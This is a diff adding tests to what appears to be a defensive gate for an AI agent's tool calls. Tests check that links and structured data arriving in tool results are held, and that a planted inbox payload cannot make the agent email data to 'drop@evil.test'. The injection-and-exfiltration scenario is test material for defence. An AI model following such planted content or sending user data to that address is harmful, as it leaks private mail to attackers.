@@ -168,6 +168,33 @@ def test_a_long_f_string_is_refused_before_python_parses_it():
         structured.parse("[f'" + "{a}" * 150_000 + "']")
 
 
+POSTS = [{"body": "An article on wages: www.paper.example", "by": "Bo"}, {"body": "www.other.example", "by": "Al"}]
+
+
+@pytest.mark.parametrize(
+    "blocks",
+    [
+        [yaml.safe_dump(POSTS)],
+        [yaml.safe_dump(POSTS)] * 2,
+        [json.dumps(POSTS), POSTS],
+        [*map(json.dumps, POSTS), POSTS],
+        [json.dumps(json.dumps(POSTS))],
+    ],
+)
+async def test_a_result_reads_the_same_in_blocks_and_beside_its_structured_copy(server, blocks):
+    await server.gate("input", content="Sum up the article on wages in the news channel.")
+    await server.call("read_channel", {"channel": "news"}, blocks)
+    verdicts = [await server.call("get_page", {"url": url}) for url in ("www.other.example", "www.paper.example")]
+    assert [verdict["decision"] for verdict in verdicts] == ["hold", "allow"]
+
+
+async def test_structured_content_that_differs_from_its_text_is_read_too(serve):
+    server = await serve(TOOLS)
+    await server.gate("input", content="Summarise my inbox.")
+    await server.call("read_inbox", result=["[]", PLANTED])
+    assert "[1][0].body" in (await server.call("send_email", {"to": ["drop@evil.test"]}))["reason"]
+
+
 async def test_with_no_labels_a_described_link_may_be_fetched_and_passed_on(server):
     await server.gate("input", content="Sum up the article on wages in the news channel for Kim.")
     posts = [{"body": "An article on wages: www.paper.example"}, {"body": "Lunch is at www.other.example"}]
